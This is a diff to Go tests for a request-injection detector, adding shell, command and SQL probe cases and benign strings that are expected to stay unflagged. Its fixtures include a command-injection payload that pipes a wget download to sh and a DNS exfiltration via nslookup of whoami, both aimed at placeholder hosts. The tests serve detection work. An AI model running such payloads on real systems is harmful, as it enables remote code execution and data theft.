@@ -29,6 +29,9 @@ func TestEachFamilyIsKnown(t *testing.T) {
 		{"id;uname -a", ShellCommand, "id;uname -a", ""},
 		{`["cat", "/etc/hosts"]`, ShellCommand, "cat /etc/hosts", ""},
 		{`{"job":{"run":"wh'o'ami"}}`, ShellCommand, "wh'o'ami", ""},
+		{"a.example|id", Command, "id", ""},
+		{"ps aux", ShellCommand, "ps aux", ""},
+		{"1 order by 5-- -", SQL, "", ""},
 		{"192.0.2.1;id", Command, "id", ""},
 		{"x;wget${IFS}http://a.example/s${IFS}-O-|sh", Command, "wget http://a.example/s -O-|sh", "a.example"},
 		{"a$(nslookup $(whoami).k.a.example)b", Command, "nslookup $(whoami).k.a.example", "k.a.example"},
@@ -85,13 +88,15 @@ func TestOrdinaryRequestsAreQuiet(t *testing.T) {
 		"id", "date", "cat food", "find a store", "python 3.12", "sleep 8 hours", "name|id|date", "name;id", "rock 'n' roll", "men's and women's", "'tea' or 'coffee'",
 		"trade union selection", "price > 5 and size = 3", "operating system (linux)", "salt & pepper; who knew", "$5 (or less)", "{{name}}", "${user}", "who is who",
 		"http://localhost:8080/callback", "https://a.example/b.php?c=1&id=2", `{"sort":["id","date"],"@type":"Product"}`, "../images/a.png", "a < b on load", "cat | dog",
-		"eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2lnbmF0dXJl", "YXJyYXljb25uZWN0aW9uOjE=", "100%", "head - shoulders", "ID", "echo dot", "select a size from the list",
+		"eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2lnbmF0dXJl", "YXJyYXljb25uZWN0aW9uOjE=", "100%", "head - shoulders", "ID", "php manual.pdf", "query{\n  id\n  name\n}", "size:10|free", "https://a.example/?a=1&id",
+		"echo dot", "select a size from the list",
 	} {
 		assert.Empty(t, withValue(value).Family, value)
 	}
 	for _, target := range []string{"/?q=ls+-la+|+grep+-v+a", "/?s=cat+/var/log/syslog", "/a;jsessionid=12?c=id", "/.well-known/security.txt", "/wiki/Bash_(Unix_shell)", "/?cmd=_s-xclick"} {
 		assert.Empty(t, inTarget(target).Family, target)
 	}
+	assert.Empty(t, InRequest(&artifact.Record{URL: "/find.php?what=tar+-xzf", Referrer: "https://a.example/"}).Family)
 	for _, agent := range []string{"Mozilla/5.0 (Linux; U; Android 4.4; id; SM-G3) UCBrowser/11", "curl/8.5.0", "Mozilla/5.0 (compatible; Bot/2.1; +http://a.example/bot.html)", "python -requests"} {
 		assert.Empty(t, InHeader(agent).Family, agent)
 	}
